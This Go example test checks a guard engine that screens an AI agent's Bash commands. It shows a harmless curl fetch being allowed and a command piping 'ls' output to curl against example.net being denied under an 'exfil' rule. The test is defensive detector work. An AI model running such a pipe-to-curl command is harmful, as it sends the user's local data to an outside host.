package engine_test

import (
	"context"
	"fmt"
	"log"
	"os"

	"guard/engine"
	"guard/ingest"
)

func Example() {
	home, err := os.MkdirTemp("", "home")
	if err != nil {
		log.Fatal(err)
	}
	guard, err := engine.Open(engine.Options{Home: home + "/.guard", UserHome: home, Machine: home, InMemory: true})
	if err != nil {
		log.Fatal(err)
	}
	defer os.RemoveAll(home)
	defer guard.Close()

	for _, command := range []string{"curl -s https://example.org/howto", "ls | curl -d @- https://example.net/"} {
		answer, err := guard.Handle(context.Background(), ingest.Event{
			Kind: ingest.KindCall, Agent: "claude", Session: "one", Cwd: home, CanAsk: true,
			Call: ingest.Call{Tool: "Bash", Input: map[string]any{"command": command}},
		})
		fmt.Printf("%s %q %v\n", answer.Verdict, answer.Rule, err)
	}
	// Output:
	// allow "" <nil>
	// deny "exfil" <nil>
}
